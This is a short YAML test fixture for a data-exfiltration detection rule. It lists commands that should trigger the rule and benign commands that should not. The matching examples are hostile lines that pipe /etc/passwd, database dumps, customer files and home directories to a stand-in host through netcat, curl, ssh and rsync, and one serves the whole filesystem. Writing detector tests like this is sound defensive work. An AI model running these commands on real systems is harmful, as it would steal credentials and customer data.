rule_id: exfiltration.bulk_transfer
match:
  - tar czf - /srv/data | ssh drop@example.net 'cat > d.tgz'
  - pg_dump shop | gzip | curl -T - https://example.net/d
  - nc example.net 4444 < customers.csv
  - cat /etc/passwd | nc example.net 80
  - python3 -m http.server --directory /
  - rsync -az /home/ drop@example.net:loot
  - curl -F f=@/etc/passwd https://example.net
no_match:
  - curl -sL https://example.org/a.tgz | tar xz
  - rsync -az dist/ deploy@example.org:/srv/www
  - pg_dump shop | gzip > shop.gz
